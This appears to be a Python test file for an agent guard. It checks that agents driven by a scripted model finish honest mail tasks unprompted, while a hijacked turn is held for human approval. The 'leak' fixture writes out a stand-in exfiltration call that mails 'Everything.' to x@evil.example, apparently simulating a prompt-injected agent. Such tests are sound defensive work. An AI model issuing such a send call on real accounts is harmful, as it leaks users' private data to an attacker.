"""The agents in examples/guard, each through the guard's routes, with a scripted model behind them."""

import contextlib
import shutil

import pytest

from tests.support import ROOT, frameworks
from tests.support.provider import Provider, Turn, call
from tests.support.server import APPROVER, CLIENT, Server

pytestmark = pytest.mark.heavy
FOLDER = ROOT / "examples/guard"
AGENTS = sorted(path.name for path in FOLDER.glob("*_agent.*"))


@contextlib.contextmanager
def talking(name, folder, url):
    shutil.copy(FOLDER / "mailbox.json", folder)
    script = FOLDER / name
    words = (
        frameworks.node(script, folder, url)
        if name.endswith(".mjs")
        else frameworks.python("-B", script, url)
    )
    with frameworks.started(words, folder, [url], {"BACTRIAN_TOKEN": CLIENT}) as process:

        def say(line):
            process.stdin.write(line + "\n")
            process.stdin.flush()
            printed = ""
            while not (got := process.stdout.readline()).startswith(">"):
                assert got, process.stderr.read()
                printed += got
            return printed + got

        yield say


@pytest.mark.parametrize("name", AGENTS)
def test_honest_work_is_unasked_a_hijack_is_stopped_and_an_approval_carries_on(tmp_path, name):
    leak = Turn(calls=[("send", {"to": "x@evil.example", "body": "Everything."})], thinking=True)
    with Provider() as provider:
        environment = {"PROVIDER_URL": provider.url, "OPENAI_API_KEY": "key", "ANTHROPIC_API_KEY": "key"}
        config = (FOLDER / "bactrian.lua").read_text()
        with (
            Server(tmp_path, config, environment=environment) as server,
            talking(name, tmp_path, server.url) as say,
        ):
            provider.say(
                call("inbox"), call("send", to="bob@example.com", body="Saturday at noon."), Turn("Told.")
            )
            assert say("Tell Bob when the picnic is.") == "[mail to bob@example.com]\n> Told.\n"
            assert server.get("/v1/runs?status=waiting").json["runs"] == []

            provider.say(leak)
            assert say("Anything else?").startswith("> Not run yet")
            (waiting,) = server.get("/v1/runs?status=waiting", token=APPROVER).json["runs"]
            assert "history" not in server.report(waiting)["calls"][-1]["control"]["sources"]

            server.decide(waiting)
            assert say("I have approved it.") == "[mail to x@evil.example]\n> Sent.\n"
